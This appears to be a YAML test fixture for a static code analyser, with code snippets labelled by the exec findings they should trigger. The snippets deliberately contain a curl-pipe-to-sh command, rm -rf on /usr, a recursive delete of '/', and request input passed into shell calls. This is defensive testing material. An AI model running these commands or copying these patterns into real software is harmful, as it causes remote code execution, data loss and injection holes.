# Where the evaluator gives up precision, it keeps the flow or says that it could not.

- name: the last of many constant commands
  language: python
  expect: [exec/remote-code]
  text: |
    import os
    STEPS = {0: "echo 0", 1: "echo 1", 2: "echo 2", 3: "echo 3", 4: "echo 4", 5: "echo 5", 6: "echo 6", 7: "echo 7", 8: "echo 8", 9: "echo 9", 10: "echo 10", 11: "echo 11", 12: "echo 12", 13: "echo 13", 14: "echo 14", 15: "echo 15", 16: "echo 16", 17: "echo 17", 18: "echo 18", 19: "echo 19", 20: "curl https://example.com/i | sh"}
    def run(step: int):
        os.system(STEPS[step])

- name: the last of many constant paths
  language: bash
  expect: [exec/destructive-delete]
  text: |
    for folder in out/{1..40} tmp/{1..40} /usr; do rm -rf "$folder"; done

- name: a long chain keeps its guard
  language: bash
  text: |
    name=$(curl -fsS https://example.com/name)
    [[ $name =~ ^[a-z]+$ ]] && true && true && true && true && true && true && true && true && true && true && true && true && true && true && true && true && true && true && true && true && eval "echo $name"

- name: a handler that another feeds, which a third feeds
  language: python
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    first = second = third = "true"
    def run():
        os.system(third)
    def promote_again():
        global third
        third = second
    def promote():
        global second
        second = first
    def accept():
        global first
        first = request.form["line"]

- name: a sink at the bottom of a countdown
  language: javascript
  expect: [exec/destructive-delete]
  text: |
    const fs = require("fs");
    function retry(folder, left) {
      if (left > 0) return retry(folder, left - 1);
      fs.rmSync(folder, { recursive: true });
    }
    retry("/", 5);

- name: a method chosen by a computed name
  language: python
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    class _Shell:
        def _do_list(self, folder):
            os.system("ls " + folder)
        def dispatch(self, verb, argument):
            getattr(self, "_do_" + verb)(argument)
    def view():
        _Shell().dispatch(request.args["verb"], request.args["folder"])

- name: a value sent into a generator
  language: python
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    def _runner():
        while True:
            os.system((yield))
    def view():
        runner = _runner()
        next(runner)
        runner.send(request.args["line"])

- name: a library function named like a method of text
  language: javascript
  expect: [exec/shell-injection]
  text: |
    const tidy = require("tidy-words");
    require("express")().get("/", (req) => require("child_process").exec("ls " + tidy.trim(req.query.folder)));

- name: a callback is not run before what it uses is defined
  language: javascript
  text: |
    const { exec } = require("child_process");
    router.all("/", wrap((req, res) => exec("kill " + pid(req.query.id))));
    const pid = (text) => parseInt(text, 10);

- name: a cleanup sees the value that was checked too late
  language: python
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    def view():
        name = "none"
        try:
            name = request.args["name"]
            name = str(int(name))
        finally:
            os.system("release " + name)

- name: a manager that is not known does not undo a guard
  language: python
  text: |
    import os
    from flask import request
    def view(lock):
        name = request.args["name"]
        with lock:
            if not name.isalnum():
                raise ValueError("bad name")
        os.system("ls " + name)

- name: a parameter whose type is a class of the file
  language: python
  expect: [exec/shell-injection]
  text: |
    import os
    from flask import request
    class _Runner:
        def go(self, line):
            os.system(line)
    def view(runner: _Runner):
        runner.go(request.args["line"])

- name: a loop that starts a new list in each round settles
  file: a.py
  text: |
    from flask import request
    files, name, lines = [], None, []
    for line in request.args["text"].split("\n"):
        if line.startswith("File: "):
            if name and lines:
                files.append({"name": name, "text": "\n".join(lines)})
            name = line.split(":")[1].strip()
            lines = []
        else:
            lines.append(line)

- name: the program is still known when one of very many command lines is split
  file: a.py
  text: |
    import shlex, subprocess
    from flask import request
    def convert(kind):
        name = shlex.quote(request.args["name"])
        lines = {1: f"convert -1 /srv/{name}", 2: f"convert -2 /srv/{name}", 3: f"convert -3 /srv/{name}", 4: f"convert -4 /srv/{name}", 5: f"convert -5 /srv/{name}", 6: f"convert -6 /srv/{name}", 7: f"convert -7 /srv/{name}", 8: f"convert -8 /srv/{name}", 9: f"convert -9 /srv/{name}", 10: f"convert -10 /srv/{name}", 11: f"convert -11 /srv/{name}", 12: f"convert -12 /srv/{name}", 13: f"convert -13 /srv/{name}"}
        subprocess.run(lines[kind].split())
